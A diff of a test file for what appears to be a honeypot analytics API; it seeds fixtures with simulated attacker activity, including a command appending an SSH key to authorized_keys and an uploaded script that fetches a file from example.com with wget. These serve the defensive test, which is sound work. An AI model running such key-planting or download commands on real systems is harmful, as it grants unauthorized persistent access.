@@ -2,13 +2,17 @@ import Fastify from 'fastify';
 import { parse } from 'yaml';
 import { DIMENSIONS } from '../../domain/query/dimensions.js';
 import { contract as contractPlugin } from '../../plugins/app/contract/index.js';
+import { byHash, importFiles, recorded, showing, uploaded } from '../support/captures.js';
 import { EXAMPLE_SESSION, readContract } from '../support/contract.js';
 import { command, sessionEvents, someTraffic, startPlainService, storeWith } from '../support/service.js';
 import { t } from '../support/tap.js';
 
 const key = Buffer.concat([Buffer.from('\0\0\0\x0bssh-ed25519\0\0\0\x20', 'latin1'), Buffer.alloc(32, 1)]);
 const PLANTING = sessionEvents('ab', [command(`echo ssh-ed25519 ${key.toString('base64')} me >> authorized_keys`)]);
-const database = await storeWith(t, [...EXAMPLE_SESSION, ...PLANTING, ...someTraffic(150)]);
+const SCRIPT = '#!/bin/sh\nwget http://example.com/a\n';
+const CAPTURED = sessionEvents('cd', [uploaded(SCRIPT), recorded('tty')]);
+const database = await storeWith(t, [...EXAMPLE_SESSION, ...PLANTING, ...CAPTURED, ...someTraffic(150)]);
+await importFiles(database, { ...byHash(SCRIPT), tty: showing(CAPTURED[0].timestamp, '$ ') });
 const { send, get } = await startPlainService(t, database, { rateLimits: { records: 1e6, other: 1e6 } });
 const document = await get('/openapi.json');
 const { operations, resolve, faults, answerFaults } = readContract(document);
@@ -17,6 +21,7 @@ const { operations, resolve, faults, answerFaults } = readContract(document);
 async function filledIn({ path }): Promise<string> {
   const [, list, name] = /^(.*)\/\{(\w+)\}/.exec(path) ?? [];
   if (!name) return path;
+  if (/(sample|recording)$/.test(path)) return path.replace('{hash}', uploaded(SCRIPT).shasum).replace('{session}', 'cd');
   const dimension = DIMENSIONS.find((candidate) => list === `/${candidate.name}`);
   const field =
     dimension?.field ?? { '/sessions': 'session', '/attempts': 'attempt_id', '/malware': 'malware_id' }[list];
@@ -35,7 +40,7 @@ function variantsOf({ parameters, path }): string[] {
   const variants = [
     ...everything,
     has('cursor') && 'cursor=first&limit=1',
-    has('sort') && `sort=${choices('sort')[3]}`,
+    has('sort') && `sort=${choices('sort').slice(0, 4).at(-1)}`,
     has('compare') && `compare=previous&start=2025-10-10&by=${path === '/sensors' ? 'protocols' : 'sensors'}`,
     has('fill') && 'fill=range&start=2025-10-01&end=2025-10-30',
     path.startsWith('/exports') && 'format=csv',
